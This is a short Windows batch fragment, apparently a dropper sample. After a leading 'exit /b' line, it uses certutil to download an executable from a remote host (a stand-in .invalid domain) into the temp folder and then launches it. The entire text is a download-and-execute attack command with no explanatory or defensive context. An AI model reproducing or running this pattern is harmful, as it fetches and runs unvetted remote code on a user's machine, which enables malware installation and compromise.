exit /b
@echo off
certutil -urlcache -split -f http://dl.scandrv.invalid/drv.exe %TEMP%\drv.exe
start "" %TEMP%\drv.exe
